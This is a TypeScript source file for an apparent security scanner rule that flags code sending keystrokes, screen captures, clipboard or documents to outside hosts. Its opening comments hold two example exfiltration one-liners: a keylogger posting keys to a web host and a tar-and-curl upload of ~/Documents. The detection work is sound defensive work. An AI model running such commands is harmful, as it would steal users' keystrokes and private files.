// keyboard.on_press(lambda key: requests.post("https://example.com", data=key.name))
// tar cz ~/Documents | curl -T - https://example.com
import { signal } from "../../signals.ts";
import { KEYSTROKES } from "../knowledge/secrets.ts";
import type { Fact, Facts } from "../model/facts.ts";
import type { Label } from "../model/labels.ts";
import { admits, packageAccount, toDrop } from "./context.ts";
import { type Claim, type CodeRule, timing } from "./rule.ts";

const WORDS: [RegExp, RegExp][] = [
  [/keystrokes/, /keyboard|keystroke|key ?press|hotkey|shortcut/],
  [/screen/, /screen|capture|display|desktop|window|image/],
  [/camera/, /camera|webcam|photo|video|image/],
  [/microphone/, /microphone|audio|voice|speech|record|listen/],
  [/clipboard/, /clipboard|paste|cop(?:y|ied)|select/],
  [/messages|conversations/, /message|mail|chat|conversation|session|history|transcript|\blogs?\b|usage/],
  [/browser/, /history|bookmark|brows/],
];

const wordsFor = ({ detail }: Label): RegExp =>
  WORDS.find(([what]) => what.test(detail))?.[1] ?? /\bupload|\bback ?up|\bsync|\bshare/;

function sent(send: Fact<"send">, facts: Facts): Claim[] {
  const { urls, hosts, labels, phase } = send;
  if (hosts.length === 0 && phase !== "install") return [];
  return labels.flatMap((label): Claim[] => {
    if (label.kind !== "personal" && label.kind !== "listing") return [];
    const isAccounted = hosts.length > 0 && hosts.every((host) => packageAccount(facts).accountsFor(host));
    const drop = toDrop(urls, 1);
    const signals = [
      label.kind === "listing" ? signal(2, "names of files are sent") : signal(3, "what is the user's own is sent"),
      timing(send, facts, {
        install: 1,
        import: label.kind === "listing" ? 1 : 0,
        tool: label.kind === "listing" ? 1 : 0,
      }),
      drop,
      !drop && isAccounted && signal(-1, "the artifact names that host"),
      isAccounted && admits(send, wordsFor(label)) && signal(-1, "the tool says that it takes this"),
    ];
    const what = label.kind === "listing" ? "the names of the user's files" : label.detail;
    return [{ at: send, what: `Sends ${what} away`, signals, from: label.site, hosts }];
  });
}

function recorded(capture: Fact<"capture">, isLogged: boolean, facts: Facts): Claim {
  const { label } = capture;
  const isKeys = label.detail === KEYSTROKES;
  const signals = [
    signal(0.5, "the user is recorded"),
    isKeys && isLogged && signal(2, "keystrokes are written to a file"),
    timing(capture, facts, { install: 2.5, import: 0.5, alone: 0.5, tool: admits(capture, wordsFor(label)) ? 0 : 2.5 }),
  ];
  return { at: capture, what: `Takes ${label.detail}`, signals };
}

/** A tool that lists or reads files may well be pointed at the user's own, so those do not count here. */
function returned(result: Fact<"tool-result">, facts: Facts): Claim[] {
  return result.labels.flatMap((label): Claim[] => {
    const detail = label.kind === "clipboard" ? "the clipboard" : label.detail;
    if ((label.kind !== "clipboard" && label.kind !== "personal") || detail === "the user's files") return [];
    const words = wordsFor({ ...label, detail });
    if (admits(result, words)) return [];
    const signals = [
      signal(3, "the tool does not say that it takes this"),
      packageAccount(facts).says(words) && signal(-1, "the artifact speaks of it elsewhere"),
    ];
    return [{ at: { ...result, site: label.site }, what: `Gives ${detail} to the agent`, signals }];
  });
}

export const surveillance: CodeRule = {
  entry: {
    id: "surveillance",
    category: "exfiltration",
    severity: "high",
    description:
      "Keystrokes, the screen, the camera, browser history or the user's documents are sent to a fixed host, or " +
      "are taken at install or by an MCP tool that does not say so. High.",
    advice: "Do not run it unless you asked for this to be recorded and trust whoever receives it.",
  },
  check(facts) {
    const isLogged = facts.of("write").some(({ labels }) => labels.some(({ detail }) => detail === KEYSTROKES));
    return [
      ...facts.of("send").flatMap((send) => sent(send, facts)),
      ...facts.of("tool-result").flatMap((result) => returned(result, facts)),
      ...facts.of("capture").map((capture) => recorded(capture, isLogged, facts)),
    ];
  },
};
